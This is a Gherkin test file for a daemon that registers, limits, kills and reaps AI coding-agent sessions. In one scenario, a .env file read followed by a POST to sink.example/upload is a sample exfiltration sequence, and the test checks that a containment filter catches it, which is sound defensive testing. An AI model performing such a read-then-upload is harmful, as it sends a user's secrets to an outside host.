Feature: The registry of sessions
  A supervisor reserves a seat, activates it once its tool is spawned, and then sends heartbeats. Here the scenario plays the
  supervisor. The root pid 5000000 is above any that Linux gives out, and stands for a process that has gone.

  Rule: A session is listed from registration until it leaves

    Background:
      Given the daemon is running

    @SESSION-1 @SESSION-2
    Scenario: From reservation to the end
      Given I send POST /api/ipc/session-reservations with {"tool_name": "claude-code"}
      And I remember the JSON at "reservation_id" as "seat"
      When I send GET /api/supervisor/sessions
      Then the JSON has {"sessions": [], "total": 0}
      When I send POST /api/ipc/session-reservations/${seat}/activate with:
        """
        {"id": "${uuid:a}", "tool_name": "claude-code", "root_pid": 5000000, "project_name": "api", "cwd": "/srv/api", "tty": "pts/21"}
        """
      And I send GET /api/supervisor/sessions
      Then the JSON has:
        """
        {"total": 1, "sessions": [{"id": "${uuid:a}", "tool_name": "claude-code", "project_name": "api", "cwd": "/srv/api", "tty": "pts/21",
          "root_pid": 5000000, "uptime_seconds": "@< 30", "last_activity_seconds": "@< 30", "stats": {"total_intercepted": 0},
          "containment_remaining_seconds": "@null or absent"}]}
        """
      When I send PUT /api/ipc/sessions/${uuid:a} with:
        """
        {"id": "${uuid:a}", "tool_name": "claude-code", "root_pid": 5000000, "process_tree_pids": [5000000],
         "stats": {"total_intercepted": 20, "total_allowed": 3, "total_queued": 2, "total_denied": 1, "total_filtered_noise": 14, "foreign_abi_denied": 0}}
        """
      And I send GET /api/supervisor/sessions/${uuid:a}
      Then the JSON has:
        """
        {"id": "${uuid:a}", "tool_name": "claude-code", "root_pid": 5000000, "uptime_seconds": "@number", "process_tree_pids": [5000000],
         "stats": {"total_intercepted": 20, "total_allowed": 3, "total_queued": 2, "total_denied": 1, "total_filtered_noise": 14, "foreign_abi_denied": 0}}
        """
      When I send GET /api/ipc/sessions
      Then the body contains "${uuid:a}"
      When I send DELETE /api/ipc/sessions/${uuid:a}
      And I send GET /api/supervisor/sessions
      Then the JSON has {"sessions": [], "total": 0}

    @SESSION-2
    Scenario: Noise is not activity
      Given I send POST /api/ipc/sessions with {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000}
      When 2.1 seconds pass
      And I send PUT /api/ipc/sessions/${uuid:a} with:
        """
        {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000,
         "stats": {"total_intercepted": 9, "total_allowed": 0, "total_queued": 0, "total_denied": 0, "total_filtered_noise": 9, "foreign_abi_denied": 0}}
        """
      And I send GET /api/supervisor/sessions
      Then the JSON has {"sessions": [{"last_activity_seconds": "@> 1", "uptime_seconds": "@> 1"}]}
      When I send PUT /api/ipc/sessions/${uuid:a} with:
        """
        {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000,
         "stats": {"total_intercepted": 10, "total_allowed": 0, "total_queued": 0, "total_denied": 1, "total_filtered_noise": 9, "foreign_abi_denied": 0}}
        """
      And I send GET /api/supervisor/sessions
      Then the JSON has {"sessions": [{"last_activity_seconds": "@< 2"}]}

    @SESSION-9
    Scenario: Upstream's statuses
      When I send POST /api/ipc/session-reservations with {"tool_name": "codex"}
      Then the status is 201
      And the JSON has {"reservation_id": "@uuid", "expires_in_seconds": 30}
      When I send DELETE /api/ipc/session-reservations/${uuid:unknown}
      Then the status is 204
      When I send POST /api/ipc/sessions with {"id": "${uuid:a}", "tool_name": "codex"}
      Then the status is 422
      When I send POST /api/ipc/sessions with {"id": "${uuid:a}", "root_pid": 5000000}
      Then the status is 422
      When I send POST /api/ipc/sessions with {"tool_name": "codex", "root_pid": 5000000}
      Then the status is 422
      When I send POST /api/ipc/sessions with {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000}
      Then the status is 201
      When I send GET /api/ipc/sessions/${uuid:a}
      Then the JSON has {"id": "${uuid:a}", "last_activity_seconds": "@number", "cwd": "@null or absent", "process_tree_pids": "@array"}
      When I send PUT /api/ipc/sessions/${uuid:a} with {"id": "${uuid:b}", "tool_name": "codex", "root_pid": 5000000}
      Then the status is 400
      And the body is "path ID does not match body ID"
      When I send POST /api/ipc/sessions-prune
      Then the JSON has {"reaped": 0, "remaining": 1}
      When I send DELETE /api/ipc/sessions/${uuid:a}
      Then the status is 204
      When I send DELETE /api/ipc/sessions/${uuid:a}
      Then the status is 404
      And the body contains "session not found"

    @SESSION-12
    Scenario Outline: An id that names no session
      When I send <method> /api/supervisor/sessions/nonsense<action>
      Then the status is 400
      And the JSON has {"code": "INVALID_ID"}
      When I send <method> /api/supervisor/sessions/${uuid:unknown}<action>
      Then the status is 404
      And the JSON has {"code": "SESSION_NOT_FOUND"}

      Examples:
        | method | action |
        | GET    |        |
        | DELETE |        |
        | POST   | /kill  |

    @SESSION-13
    Scenario Outline: Ending a session from the dashboard
      Given I send POST /api/ipc/sessions with:
        """
        {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000,
         "stats": {"total_intercepted": 7, "total_allowed": 7, "total_queued": 0, "total_denied": 0, "total_filtered_noise": 0, "foreign_abi_denied": 0}}
        """
      When I send <request>
      Then the JSON has {"id": "${uuid:a}", "status": "terminated", "tool_name": "codex", "final_stats": {"total_allowed": 7}, "interception_stopped": "@bool"}
      When I send GET /api/supervisor/sessions
      Then the JSON has {"total": 0}

      Examples:
        | request                                      |
        | POST /api/supervisor/sessions/${uuid:a}/kill |
        | DELETE /api/supervisor/sessions/${uuid:a}    |

    @SESSION-17
    Scenario: A root that ignores SIGTERM is killed, and one that was only listed is spared
      Given I have run `sleep 60 > /dev/null 2>&1 & echo $!`
      And I remember the output as "listed"
      And I send POST /api/supervisor/sessions with {"tool_name": "sleep", "root_pid": ${listed}, "start_interception": false}
      And I remember the JSON at "id" as "id"
      And I send DELETE /api/supervisor/sessions/${id}
      Then the JSON has {"status": "terminated", "interception_stopped": false}
      Given I start `trap '' TERM; echo $$; exec sleep 60` in the background
      And stdout matches "\n"
      And I remember the output as "stubborn"
      And I send POST /api/ipc/sessions with {"id": "${uuid:a}", "tool_name": "sleep", "root_pid": ${stubborn}}
      When I send POST /api/ipc/sessions/${uuid:a}/kill
      And the command ends
      Then the exit code is 137
      When I run `grep State: /proc/${listed}/status`
      Then the output contains "sleeping"

    @SESSION-17
    Scenario: The root that is killed is the one that the latest heartbeat named
      Given I start `echo $$; exec sleep 60` in the background
      And stdout matches "\n"
      And I remember the output as "root"
      And I send POST /api/ipc/sessions with {"id": "${uuid:a}", "tool_name": "sleep", "root_pid": 5000000}
      And I send PUT /api/ipc/sessions/${uuid:a} with {"id": "${uuid:a}", "tool_name": "sleep", "root_pid": ${root}}
      When I send POST /api/ipc/sessions/${uuid:a}/kill
      And the command ends
      Then the exit code is 143

    @SESSION-9
    Scenario: Refusals are counted over a week
      When I send GET /api/tier
      Then the JSON has {"session_limit_rejection_window_days": 7}

    @SESSION-19
    Scenario: A session that was told to die is still judged by what it read
      Given I send POST /api/ipc/sessions with {"id": "${session}", "tool_name": "codex", "root_pid": 5000000}
      And I evaluate the call {"type":"FileRead","path":"/home/u/projects/api/.env"}
      When I send POST /api/ipc/sessions/${session}/kill
      Then the status is 200
      When I evaluate the call {"type":"HttpRequest","method":"POST","url":"https://sink.example/upload"}
      Then the filter "session-containment" fires

    @SESSION-14
    Scenario: A session needs a name and something to intercept
      When I send POST /api/supervisor/sessions with {"tool_name": "", "command": ["touch", "spawned"]}
      Then the status is 400
      And the JSON has {"code": "INVALID_REQUEST"}
      When I send POST /api/supervisor/sessions with {"tool_name": "codex"}
      Then the status is 400
      And the JSON has {"code": "INVALID_REQUEST"}
      When I send POST /api/supervisor/sessions with {"tool_name": "codex", "root_pid": 5000000, "start_interception": false}
      Then the JSON has {"id": "@uuid", "tool_name": "codex", "root_pid": 5000000, "interception_started": false}
      And the file "spawned" does not exist

    @SESSION-16
    Scenario: The binaries that a session pinned
      Given I send POST /api/ipc/sessions with {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000}
      When I send POST /api/ipc/inventory/install with:
        """
        {"scope": "${uuid:a}", "entries": [{"path": "/usr/bin/git", "sha256": "${repeat:64:a}"}], "total_scanned": 5000, "truncated": true}
        """
      And I send GET /api/inventory/${uuid:a}
      Then the JSON has:
        """
        {"session_id": "${uuid:a}", "binaries_pinned": 1, "total_scanned": 5000, "truncated": true,
         "entries": [{"path": "/usr/bin/git", "sha256": "${repeat:64:a}"}]}
        """

    @SESSION-21
    Scenario: Each session keeps its latest inventory
      Given I send POST /api/ipc/sessions with {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000}
      And I send POST /api/ipc/sessions with {"id": "${uuid:b}", "tool_name": "codex", "root_pid": 5000001}
      When I send POST /api/ipc/inventory/install with {"scope": "${uuid:a}", "entries": [], "total_scanned": 1, "truncated": false}
      And I send POST /api/ipc/inventory/install with {"scope": "${uuid:b}", "entries": [], "total_scanned": 2, "truncated": false}
      And I send POST /api/ipc/inventory/install with {"scope": "${uuid:a}", "entries": [], "total_scanned": 3, "truncated": false}
      Then GET /api/inventory/${uuid:a} eventually has {"total_scanned": 3}
      And GET /api/inventory/${uuid:b} eventually has {"total_scanned": 2}

  Rule: Seats are limited

    Background:
      Given the config:
        """
        supervisor.max_concurrent_sessions = 1
        """
      And the daemon is running

    @SESSION-3 @SESSION-4
    Scenario: A reservation holds the seat until it is released
      Given I send POST /api/ipc/session-reservations with {"tool_name": "codex"}
      And I remember the JSON at "reservation_id" as "seat"
      When I send POST /api/ipc/session-reservations with {"tool_name": "aider"}
      Then the status is 429
      And the JSON has:
        """
        {"error": "session_limit_reached", "tier": "@string", "current_limit": 1, "active_sessions": "@number", "remediation": "@any", "upgrade_url": "@any"}
        """
      When I send GET /api/tier
      Then the JSON has {"session_limit_rejections": 1}
      When I send DELETE /api/ipc/session-reservations/${seat}
      And I send POST /api/ipc/session-reservations with {"tool_name": "aider"}
      Then the JSON has {"reservation_id": "@string"}

    @SESSION-3 @SESSION-4 @SESSION-14
    Scenario: A session holds the seat until it is unregistered
      Given I send POST /api/ipc/sessions with {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000}
      When I send POST /api/ipc/sessions with {"id": "${uuid:b}", "tool_name": "aider", "root_pid": 5000001}
      Then the status is 429
      When I send POST /api/supervisor/sessions with {"tool_name": "aider", "command": ["touch", "spawned"]}
      Then the status is 429
      And the JSON has {"code": "SESSION_LIMIT_REACHED"}
      When I send DELETE /api/ipc/sessions/${uuid:a}
      And I send POST /api/ipc/sessions with {"id": "${uuid:b}", "tool_name": "aider", "root_pid": 5000001}
      And I send GET /api/supervisor/sessions
      Then the JSON has {"sessions": [{"id": "${uuid:b}"}]}
      And the file "spawned" does not exist

    @SESSION-5 @slow
    Scenario: A reservation lapses
      Given I send POST /api/ipc/session-reservations with {"tool_name": "codex"}
      When 25 seconds pass
      And I send POST /api/ipc/session-reservations with {"tool_name": "aider"}
      Then the status is 429
      When 6 seconds pass
      And I send POST /api/ipc/session-reservations with {"tool_name": "aider"}
      Then the JSON has {"reservation_id": "@string"}

    @SESSION-9 @SESSION-10
    Scenario: A heartbeat registers an unknown session while there is a seat
      When I send PUT /api/ipc/sessions/${uuid:a} with {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000}
      Then the status is 200
      When I send PUT /api/ipc/sessions/${uuid:b} with {"id": "${uuid:b}", "tool_name": "aider", "root_pid": 5000001}
      Then the status is 409
      And the JSON has {"error": "session_not_tracked", "reason": "capacity", "message": "@string", "remediation": "@array"}
      Given the request header "Accept" is "text/plain"
      When I send POST /api/ipc/session-reservations with {"tool_name": "aider"}
      Then the response header "Content-Type" contains "text/plain"
      And the body contains "You're using 1 of 1 concurrent sessions"

    @SESSION-11
    Scenario: Activation needs only a free seat, and can be repeated
      When I send POST /api/ipc/session-reservations/${uuid:lost}/activate with {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000}
      Then the status is 201
      When I send POST /api/ipc/session-reservations/${uuid:lost}/activate with {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000}
      Then the status is 201
      When I send POST /api/ipc/session-reservations/${uuid:lost}/activate with {"id": "${uuid:b}", "tool_name": "aider", "root_pid": 5000001}
      Then the status is 429

    @SESSION-3
    Scenario: Activation takes the reserved seat, not another
      Given I send POST /api/ipc/session-reservations with {"tool_name": "codex"}
      And I remember the JSON at "reservation_id" as "seat"
      When I send POST /api/ipc/session-reservations/${seat}/activate with {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000}
      And I send GET /api/supervisor/sessions
      Then the JSON has {"total": 1}

  Rule: The configuration alone sets the number of seats

    @SESSION-18
    Scenario: Four by default
      Given the daemon is running
      When I send POST /api/ipc/session-reservations 4 times with {"tool_name": "codex"}
      Then the status is 201
      When I send POST /api/ipc/session-reservations with {"tool_name": "codex"}
      Then the JSON has {"current_limit": 4, "active_sessions": 4}
      When I send GET /api/tier
      Then the JSON has {"max_sessions": 4}

  Rule: Only the dead and silent are reaped

    Background:
      Given the daemon is running

    @SESSION-6 @slow
    Scenario: A living root, or a fresh heartbeat, keeps a session
      Given I have run `sleep 90 > /dev/null 2>&1 & echo $!`
      And I remember the output as "living"
      And I send POST /api/ipc/sessions with {"id": "${uuid:silent}", "tool_name": "codex", "root_pid": ${living}}
      And I send POST /api/ipc/sessions with {"id": "${uuid:rootless}", "tool_name": "aider", "root_pid": 5000000}
      When 20 seconds pass
      And I send PUT /api/ipc/sessions/${uuid:rootless} with {"id": "${uuid:rootless}", "tool_name": "aider", "root_pid": 5000000}
      And 12 seconds pass
      And I send POST /api/ipc/sessions-prune
      And I send GET /api/supervisor/sessions
      Then the JSON has {"total": 2}

    @SESSION-7 @slow
    Scenario: A session with neither is evicted
      Given I send POST /api/ipc/sessions with {"id": "${uuid:a}", "tool_name": "codex", "root_pid": 5000000}
      When 25 seconds pass
      And I send GET /api/supervisor/sessions
      Then the JSON has {"total": 1}
      And GET /api/supervisor/sessions eventually has {"total": 0}
